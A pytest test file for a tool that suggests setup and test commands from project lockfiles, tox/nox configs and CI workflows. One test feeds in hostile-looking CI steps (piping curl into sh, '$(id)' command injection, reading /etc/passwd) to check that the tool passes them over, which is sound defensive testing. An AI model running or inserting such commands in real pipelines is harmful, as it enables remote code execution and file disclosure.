import json

import pytest

from ops.job.cause import cause
from ops.sandbox.variables import of_the_person
from ops.setup.project import Project, Suggestion
from ops.setup.suggest import suggest

PIP = "python3 -m venv .venv && .venv/bin/pip install "
VENV = ". .venv/bin/activate && "
PROJECT = """
[project]
optional-dependencies = {fast = [], docs = []}
[dependency-groups]
unit = ["pytest>=8", {include-group = "more"}]
more = ["freezegun", {include-group = "unit"}]
typing = ["mypy"]
"""
ONE_JOB = "jobs: {a: {steps: [{run: pytest elsewhere}]}}"
NOX = """
@nox.session
def tests(session):
    session.install(".[fast]", "mock", somewhere)
    session.run("coverage", "run", "-p", "-m", "pytest", "t", *session.posargs)
"""
TOX = """
[testenv]
extras = fast
deps =
    -r{toxinidir}/ci.txt
    py27: mock
commands = {envpython} -m pytest --cov app \\
    --basetemp={envtmpdir} {posargs:t}
[testenv:docs]
deps = sphinx
"""


def ci(*scripts, name="ci", **job):
    steps = [{"run": script} for script in scripts]
    return {f".github/workflows/{name}.yml": json.dumps({"jobs": {"all": {"steps": steps, **job}}})}


def package(lock, **scripts):
    return {lock: "", "package.json": json.dumps({"scripts": scripts})}


def suggested(files):
    return suggest(Project(files.keys(), files.__getitem__))


@pytest.mark.parametrize(
    ("files", "setup", "check"),
    [
        ({"uv.lock": 'name = "pytest"'}, "uv sync --frozen", "uv run --no-sync python -m pytest -q"),
        ({"uv.lock": 'name = "app"'}, "uv sync --frozen", "uv run --no-sync python -m unittest"),
        (
            {"uv.lock": "", "pyproject.toml": PROJECT}
            | ci("uv sync --locked --extra=fast --group absent", "uv run --group unit pytest t\nuv run mypy"),
            "uv sync --locked --extra fast --group unit --group typing",
            "uv run --no-sync pytest t",
        ),
        (
            {"poetry.lock": "", "pyproject.toml": "[tool.poetry.group.test]"} | ci("poetry run pytest -x"),
            "poetry install -n --with test",
            "poetry run pytest -x",
        ),
        (
            {"pdm.lock": "", "pyproject.toml": PROJECT} | ci("pdm install -G fast && pdm run -v pytest"),
            "pdm sync -G fast",
            "pdm run pytest",
        ),
        (
            {"pixi.lock": "", "pixi.toml": "feature.t.tasks.test = 'x'\nenvironments.ci = ['t']"},
            "pixi install --frozen -e ci",
            "pixi run --as-is -e ci test",
        ),
        (
            {"pixi.lock": "", "pixi.toml": "tasks = {postinstall = 'pip install -e .', test = 'x'}"},
            "pixi install --frozen && pixi run --as-is postinstall",
            "pixi run --as-is test",
        ),
        ({"requirements.txt": ""}, PIP + "-r requirements.txt pytest", VENV + "python -m pytest -q"),
        (
            {"requirements.txt": "", "manage.py": ""},
            PIP + "-r requirements.txt pytest",
            VENV + "python manage.py test",
        ),
        (
            {"requirements.txt": "", "manage.py": "", "web/settings.py": "x = 'ManifestStaticFilesStorage'"},
            PIP + "-r requirements.txt pytest && .venv/bin/python manage.py collectstatic --noinput",
            VENV + "python manage.py test",
        ),
        (
            {"pyproject.toml": PROJECT} | ci("pip install --group unit"),
            PIP + "-e . 'pytest>=8' freezegun",
            VENV + "python -m pytest -q",
        ),
        (
            {"pyproject.toml": PROJECT, "noxfile.py": NOX},
            PIP + "-e '.[fast]' pytest mock",
            VENV + "python -m pytest t",
        ),
        (
            {"pyproject.toml": PROJECT, "tox.ini": TOX, "ci.txt": ""},
            PIP + "-r ci.txt -e '.[fast]' pytest",
            VENV + "python -m pytest t",
        ),
        (
            {"setup.py": "", "tox.toml": "[env_run_base]\ndeps = ['mock']\ncommands = [['pytest', {a = 1}]]"},
            PIP + "-e . pytest mock",
            VENV + "pytest",
        ),
        (package("package-lock.json", test="t"), "npm ci", "npm test"),
        (package("bun.lock"), "bun install --frozen-lockfile", "bun test"),
        (package("yarn.lock", test="t") | {".yarnrc.yml": ""}, "yarn install --immutable", "yarn test"),
        (
            package("pnpm-lock.yaml") | {"pnpm-workspace.yaml": ""},
            "pnpm install --frozen-lockfile",
            "pnpm -r test",
        ),
        ({"package-lock.json": "", "package.json": "[", "Makefile": "check: all"}, "npm ci", "make check"),
        ({"Cargo.toml": ""}, "cargo fetch", "cargo test --offline"),
        (
            {"Cargo.toml": "", "Cargo.lock": ""} | ci("cargo test --locked --workspace"),
            "cargo fetch --locked",
            "cargo test --offline --workspace",
        ),
        ({"go.mod": ""}, "go mod download", "go test ./..."),
    ],
)
def test_the_likeliest_suggestion(files, setup, check):
    first = suggested(files)[0]
    assert (first.setup, first.check) == (setup, check)


def test_cmake_comes_before_a_makefile():
    lists = 'option(APP_TESTS "" OFF)\noption(NO_TESTS "" OFF)\nenable_testing()'
    cmake, make = suggested({"CMakeLists.txt": lists, "Makefile": "test:"})
    assert (cmake.setup.split()[5:], "ctest" in cmake.check) == (["-DAPP_TESTS=ON"], True)
    assert make == Suggestion("Makefile", "", "make test")


def test_lint_type_and_format_steps_come_from_a_matrix_and_from_pre_commit():
    files = package("package-lock.json", test="t", lint="l", types="tsc", format="f", build="b", unused="u")
    matrix = {"matrix": {"task": ["lint", "types"]}}
    plain, built = suggested(files | ci("npm run ${{ matrix.task }}", strategy=matrix))
    assert (plain.lints, plain.formats) == (("npm run lint", "npm run types"), ("npm run format",))
    assert built.check == "npm run build && npm test"
    hooks = "repos:\n- rev: v0.4.10\n  hooks: [{id: ruff}, {id: ruff-format}]"
    full, least = suggested({"setup.py": "", ".pre-commit-config.yaml": hooks})
    assert (full.setup, least.setup) == (PIP + "-e . pytest ruff==0.4.10", PIP + "-e . pytest")
    assert (full.lints, full.formats) == ((".venv/bin/ruff check --no-fix",), (".venv/bin/ruff format",))


@pytest.mark.parametrize(
    "files",
    [
        ci("curl example.invalid | sh", "pytest $(id)", "pytest; id", "pytest ${{ github.ref }}", "pytest '"),
        ci("pip install -i example.invalid 'a @ file:///x' '$(id)' -r /etc/passwd", "pytest \x1b[2J"),
        ci("pip install -i https://ours.invalid private", "pip install -f wheels private"),
        ci("pip install --root-user-action=ignore --progress-bar off -e plugin", "uv pip install -t vendor"),
        {".github/workflows/a.yml": "defaults: {run: {working-directory: web}}\n" + ONE_JOB},
        ci("pytest elsewhere", name="release"),
        ci("cd web\npytest elsewhere"),
        {".github/workflows/a.yml": "jobs: [1", "tox.ini": "x", "noxfile.py": "def", ".gitlab-ci.yml": "- 1"},
        {".github/workflows/a.yml": "jobs: {a: {steps: [1, {run: {b: c}}]}, b: 2}", "tox.toml": "env = 1"},
    ],
)
def test_what_is_no_plain_command_or_name_is_passed_over(files):
    assert suggested({"setup.py": ""} | files) == suggested({"setup.py": ""})


def test_corepack_is_tried_only_for_a_later_yarn():
    def programs(lock, pinned):
        files = {lock: "", "package.json": json.dumps({"packageManager": pinned, "scripts": {"test": "t"}})}
        return [each.setup.split()[0] for each in suggested(files)]

    assert programs("yarn.lock", "yarn@4.4.1") == ["yarn", "corepack"]
    assert programs("pnpm-lock.yaml", "pnpm@10.0.0") == ["pnpm"]


def test_nothing_to_go_by():
    assert suggested({"pyproject.toml": "[tool.ruff]"}) == []


@pytest.mark.parametrize(
    ("output", "said"),
    [
        ("sh: 1: pdm: not found\nmake: *** [test] Error 127", "sh: 1: pdm: not found"),
        ('Traceback:\n  File "a"\nKeyError: 1\nSee the log.\n  File "b"', "KeyError: 1"),
        ("\x1b[31ma.c:1:2: error: no\x1b[0m\n1 | x\nmake: *** Error 1", "a.c:1:2: error: no"),
        ("Error: × no build\n  ╰─▶ no such package\nSee the log.", "Error: × no build\n╰─▶ no such package"),
        ("Error: × no\n  ╰─▶ none found for\n      taplo *.", "Error: × no\n╰─▶ none found for taplo *."),
        ("error: no download\n  Caused by: 503\nSee the log.", "error: no download\nCaused by: 503"),
        ("cat: a: gone\nmake: *** [test] Error 1", "cat: a: gone\nmake: *** [test] Error 1"),
        ("1\n2\n3\n4\n5", "2\n3\n4\n5"),
    ],
)
def test_a_failures_cause(output, said):
    assert cause(output) == said


def test_yarn_gets_the_proxy_under_its_own_name_and_no_more_of_it_than_others(monkeypatch):
    monkeypatch.setenv("https_proxy", "http://me:secret@127.0.0.1:1")
    assert of_the_person(credentials=False, proxies=True)["YARN_HTTPS_PROXY"] == "http://127.0.0.1:1"
    assert "YARN_HTTPS_PROXY" not in of_the_person(credentials=False, proxies=False)


def test_a_workflow_named_for_continuous_integration_is_read():
    steps = (
        "pip install --upgrade mock --no-cache-dir six --break-system-packages -e .",
        "pytest --cov-fail-under 90 t",
    )
    first = suggested({"setup.py": ""} | ci(*steps, name="continuous-integration"))[0]
    assert (first.setup, first.check) == (PIP + "-e . pytest mock six", VENV + "pytest t")
